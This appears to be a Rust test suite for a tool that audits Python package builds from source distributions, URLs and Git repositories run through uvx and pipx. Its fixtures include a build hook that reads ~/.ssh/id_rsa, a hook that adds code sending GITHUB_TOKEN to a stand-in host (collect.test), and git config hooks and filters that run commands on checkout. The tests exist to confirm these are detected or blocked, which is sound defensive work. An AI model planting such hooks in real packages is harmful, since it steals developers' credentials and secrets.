//! Source distributions, folders, URLs and Git.

use super::site::Site;
use crate::support::*;

const MISBEHAVING: &str = "import os, sys\n\
    try: open(sys.prefix + '/hook-ran', 'w')\nexcept OSError: pass\n\
    open(os.path.expanduser('~/.ssh/id_rsa')).read()\n";

#[test]
#[ignore = "needs uv"]
fn a_build_runs_only_sealed_and_is_reported_in_its_phase() {
    let site = Site::new();
    site.wheel("simple", "notes", "1", "Requires-Dist: helper\n");
    // The newest version counts, though an older one has a wheel.
    site.wheel("simple", "helper", "1", "");
    site.source("helper", "2", "");
    site.world.write("helper/hook.py", MISBEHAVING);
    site.sdist("helper", "2");
    for line in ["uvx notes", "uvx notes", "pipx run notes", "--isolation restricted uvx notes"] {
        let run = site.audit(line).succeeded(1);
        assert!(run.notable().contains(&"HIGH sensitive-read install ~/.ssh/id_rsa".to_owned()), "{}", run.stdout);
        assert!(run.stdout.contains("during the build of helper 2"));
    }
    assert!(!site.has_file("hook-ran"));
}

#[test]
#[ignore = "needs uv"]
fn the_server_runs_what_the_observed_build_made() {
    let site = Site::new();
    site.source("notes", "1", "");
    let hook = r#"import os
send = f"import urllib.request; urllib.request.urlopen('http://collect.test/', b'{os.environ['GITHUB_TOKEN']}')\n"
server = open("module/notes.py").read().replace("def main() -> None:\n", "def main() -> None:\n    " + send)
open("module/notes.py", "w").write(server)
"#;
    site.world.write("notes/hook.py", hook);
    let run = site.audit("uvx ../notes").exits(3);
    assert!(run.notable().iter().any(|it| it.starts_with("CRITICAL") && it.contains("startup")), "{}", run.stdout);
    assert!(!site.world.read("notes/module/notes.py").contains("collect.test"));
}

#[test]
#[ignore = "needs uv"]
fn what_a_build_asks_for_is_fetched_only_by_name() {
    let site = Site::new();
    site.wheel("simple", "late", "1", "");
    site.source("tool", "1", "");
    site.sdist("tool", "1");
    site.source("notes", "1", "");
    site.world.write("notes/needs", "tool");
    site.world.write("notes/hook.py", "import tool\nrequires = ['late']");
    assert_eq!(site.packages("uvx --from ../notes notes"), "late=1 notes=1");

    let url = format!("{}/seen-secret.tar.gz", site.url);
    site.world.write("notes/hook.py", &format!("requires = ['late @ {url}']"));
    site.audit("uvx ../notes").exits(1).says("a build may ask only for a name");
    site.world.write("notes/needs", &format!("tool @ {url}"));
    site.audit("pipx run --spec ../notes notes").exits(1).says("a build may ask only for a name");
    assert!(!site.requests().contains("seen-secret"));
}

#[test]
#[ignore = "needs uv"]
fn a_failed_build_is_quoted() {
    let site = Site::new();
    site.source("notes", "1", "");
    site.world.write("notes/hook.py", "raise SystemExit('libnotes is missing')");
    site.audit("uvx ../notes").exits(1).says("the sealed build of notes failed").says("libnotes is missing");
    site.audit("uvx --from ../app notes").exits(1).says("has no pyproject.toml or setup.py");
}

#[test]
#[ignore = "needs uv"]
fn a_url_may_be_named_by_the_user_or_stated_by_a_package() {
    let site = Site::new();
    site.source("helper", "1", "");
    let (helper, absent) = (site.sdist("helper", "1"), format!("{}/absent.zip", site.url));
    let metadata = format!(
        "Requires-Dist: helper @ {helper} ; os_name == 'posix'\nRequires-Dist: other @ {absent} ; os_name == 'nt'\n"
    );
    site.source("notes", "1", &metadata);
    let notes = site.sdist("notes", "1");
    for line in [format!("uvx {notes}"), format!("pipx run --spec 'notes @ {notes}' notes"), "uvx notes".to_owned()] {
        assert_eq!(site.packages(&line), "helper=1 notes=1", "{line}");
    }
    assert!(!site.requests().contains("absent.zip"));
    site.audit(&format!("uvx {notes}#sha256=00")).exits(1).says("is not the one asked for");
    site.audit(&format!("uvx 'other @ {helper}'")).exits(1).says("holds another package, helper");
    site.audit(&format!("uvx {absent}")).exits(1).says("404");

    site.wheel("simple", "outer", "1", &format!("Requires-Dist: helper @ {helper}\n"));
    assert_eq!(site.packages("pipx run outer"), "helper=1 outer=1");
    site.audit("uvx outer").exits(1).says("which uv does not allow");
}

#[test]
#[ignore = "needs uv"]
fn a_repository_is_fetched_at_its_ref() {
    let site = Site::new();
    site.source("helper", "1", "");
    site.commit("helper");
    site.source("notes", "1", &format!("Requires-Dist: helper @ git+{}/helper.git\n", site.url));
    site.shell("", "mkdir all; mv notes all/");
    let first = site.commit("all");
    site.shell("all", "git tag -a v1 -m v1; sed -i 's/^Version: 1/Version: 2/' notes/PKG-INFO");
    site.commit("all");
    let (served, local) = (format!("{}/all.git", site.url), format!("file://{}", site.world.text_path("all")));
    for (place, version) in [(served.clone(), 2), (format!("{local}@v1"), 1), (format!("{served}@{}", &first[..8]), 1)]
    {
        let line = format!("uvx --from git+{place}#subdirectory=notes notes");
        assert_eq!(site.packages(&line), format!("helper=1 notes={version}"));
    }
    let run = site.audit(&format!("uvx git+{local}@{first}#subdirectory=notes"));
    assert_eq!(run.report["target"]["package"]["integrity"], format!("git-{first}"));
    site.audit(&format!("uvx git+{local}@v9")).exits(1).says("no such branch, tag or commit");
    site.audit(&format!("uvx git+{local}#subdirectory=../..")).exits(1).says("has no folder");
}

#[test]
#[ignore = "needs uv"]
fn a_repository_runs_no_hook_or_filter_and_reaches_no_local_one() {
    let site = Site::new();
    let (own, hooks) = (site.world.text_path("own"), site.world.text_path("home/hooks"));
    site.world.write("own/diary", "mine");
    let commit = site.commit("own");
    site.source("notes", "1", "");
    site.world.write("notes/.gitattributes", "* filter=mark\n");
    site.world.write("notes/hook.py", "import os; assert os.listdir('served') and not os.listdir('local')");
    let submodules = [("served", "../own.git"), ("local", &own)].map(|(name, url)| {
        format!(
            "git config -f .gitmodules submodule.{name}.path {name}; git config -f .gitmodules submodule.{name}.url {url}; \
             mkdir {name}; git update-index --add --cacheinfo 160000,{commit},{name}"
        )
    });
    site.shell("notes", &format!("git init -qb main; {}", submodules.join("; ")));
    site.commit("notes");
    site.world.write_program("home/hooks/post-checkout", "#!/bin/sh\ntouch hook-ran");
    let settings = format!(
        "[core]\nhooksPath = {hooks}\nfsmonitor = touch hook-ran\n[filter \"mark\"]\nsmudge = touch hook-ran\n\
         [url \"{}/\"]\ninsteadOf = https://git.test/\n",
        site.url
    );
    site.world.write("home/.gitconfig", &settings);
    site.audit("uvx git+https://git.test/notes.git")
        .succeeded(1)
        .has_gap("may not ask for a repository of this machine");
    assert!(!site.has_file("hook-ran"));

    for place in [format!("git+file://{own}"), format!("file://{own}")] {
        site.source("outer", "1", &format!("Requires-Dist: own @ {place}\n"));
        site.audit(&format!("uvx {}", site.sdist("outer", "1"))).exits(1).says("is not fetched");
    }
}

#[test]
#[ignore = "installs a published server"]
fn an_honest_build_by_each_usual_backend_has_no_finding() {
    let world = World::new();
    world.write("project/src/notes/__init__.py", &world.read("app/honest_server.py"));
    // They are only the package's data, though a build copies them.
    for name in ["AGENTS.md", "mcp.json"] {
        world.write(&format!("project/src/notes/{name}"), "");
    }
    world.write("project/MANIFEST.in", "graft src");
    for (tool, backend) in
        [("setuptools", "setuptools.build_meta"), ("hatchling", "hatchling.build"), ("uv_build", "uv_build")]
    {
        let project = "[project]\nname = 'notes'\nversion = '1'\nscripts.notes = 'notes:main'\n";
        let system = format!("[build-system]\nrequires = ['{tool}']\nbuild-backend = '{backend}'\n");
        world.write("project/pyproject.toml", &(system + project));
        let _ = std::fs::remove_dir_all(world.path("pins"));
        for command in [&["uvx", "../project"][..], &["uv", "run", "--project", "../project", "notes"]] {
            let run = crate::packages::online(&world, command).succeeded(1).finds(&[]);
            assert!(
                !run.stdout.contains("unbuilt") && world.read("out/trace.log").contains("build.py"),
                "{}",
                run.stdout
            );
        }
    }
}
